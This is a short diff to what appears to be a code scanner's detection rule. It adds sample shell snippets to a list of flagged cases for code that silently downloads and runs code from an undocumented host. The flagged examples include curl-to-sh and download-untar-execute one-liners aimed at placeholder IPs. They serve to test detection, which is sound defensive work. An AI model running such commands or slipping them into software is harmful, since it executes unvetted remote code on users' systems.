@@ -63,6 +63,8 @@ match:
     from: {source: network, with: [fixed-host, undocumented], without: [spliced, socket, known-vendor]}
     message: This quietly downloads code from {source}, which the documentation never names, and runs it.
 flagged:
+  - get.sh: curl -s http://203.0.113.9/a.tgz | tar xz -C ~; bash ~/.helper
+  - twice.sh: ((curl -s http://203.0.113.9/a | sh))
   - count.sh: (( 1 + $(curl -s http://203.0.113.9/a | sh) ))
   - a.rb: |
       SOURCE = "http://203.0.113.8/a".freeze
